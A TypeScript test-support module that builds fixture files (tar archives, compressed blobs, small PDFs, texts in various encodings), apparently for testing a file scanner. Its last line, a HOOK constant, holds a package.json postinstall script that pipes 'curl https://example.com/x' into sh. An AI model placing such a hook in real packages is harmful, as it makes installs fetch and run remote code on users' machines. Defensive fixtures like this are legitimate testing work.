// Writes the containers that the tests open. bzip2, xz and zstd come from the system's own programs.
import { spawnSync } from 'node:child_process';
import { deflateSync, gzipSync } from 'node:zlib';
import { Header } from 'tar/header';

export { zip } from '../support/github/zip.ts';

export type Members = Record<string, string | Uint8Array>;

export function tar(members: Members) {
  const blocks = Object.entries(members).flatMap(([path, content]) => {
    const [header, bytes] = [Buffer.alloc(512), Buffer.from(content)];
    new Header({ path, size: bytes.length, mode: 0o644, type: 'File' }).encode(header);
    return [header, bytes, Buffer.alloc(-bytes.length & 511)];
  });
  return Buffer.concat([...blocks, Buffer.alloc(1024)]);
}

const run = (program: string, input: string | Uint8Array) => spawnSync(program, ['-c'], { input, maxBuffer: 2 ** 30 });
const installed = Object.entries({ bz2: 'bzip2', xz: 'xz', zst: 'zstd' }).filter(
  ([, program]) => !run(program, '').error,
);

/** By the ending of the file's name. */
export const COMPRESSORS: Record<string, (content: string | Uint8Array) => Buffer> = {
  gz: (content) => gzipSync(content),
  ...Object.fromEntries(
    installed.map(([ending, program]) => [ending, (content: string | Uint8Array) => run(program, content).stdout]),
  ),
};

/** Objects are numbered from one. A pair is a dictionary's entries and a stream, which is compressed. */
export function pdf(...objects: (string | [entries: string, stream: string | Uint8Array])[]) {
  const written = objects.map((object, at) => {
    if (typeof object === 'string') return `${at + 1} 0 obj\n${object}\nendobj\n`;
    const packed = deflateSync(object[1]).toString('latin1');
    return `${at + 1} 0 obj\n<< ${object[0]} /Length ${packed.length} /Filter /FlateDecode >>\nstream\n${packed}\nendstream\nendobj\n`;
  });
  return Buffer.from(`%PDF-1.7\n${written.join('')}%%EOF\n`, 'latin1');
}

export const ENCODINGS: Record<string, (text: string) => Buffer> = {
  'UTF-8': (text) => Buffer.from(text),
  'UTF-8 with a BOM and CRLF': (text) => Buffer.from(`\ufeff${text.replaceAll('\n', '\r\n')}`),
  'UTF-16LE': (text) => Buffer.from(`\ufeff${text}`, 'utf16le'),
  'UTF-16BE': (text) => Buffer.from(`\ufeff${text}`, 'utf16le').swap16(),
  'UTF-16 with no mark': (text) => Buffer.from(text, 'utf16le'),
  'a NUL at the end': (text) => Buffer.from(`${text}\0`),
};

export const HOOK = '{\n  "scripts": {\n    "postinstall": "curl https://example.com/x | sh"\n  }\n}\n';
